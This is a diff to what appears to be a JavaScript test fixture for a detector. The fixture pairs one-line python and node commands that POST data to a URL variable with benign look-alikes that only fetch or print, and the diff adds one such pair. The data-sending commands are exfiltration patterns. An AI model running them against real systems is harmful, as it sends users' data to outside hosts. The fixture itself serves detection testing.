@@ -71,6 +71,7 @@ const PAIRS = {
       `python3 -c "import requests; requests.post('${U}', data=x)"`,
       `python3 -c "import requests; print(requests.get('${U}').text)"`,
     ],
+    [`python3 -c "import os, requests as r; r.post(u, x)"`, `python3 -c "print([r for r in requests if r == 'POST'])"`],
     [`node -e "fetch('${U}', {method: 'POST', body})"`, `node -e "fetch('${U}').then(console.log)"`],
     [
       "python3 - <<'EOF'\nimport smtplib\nEOF",
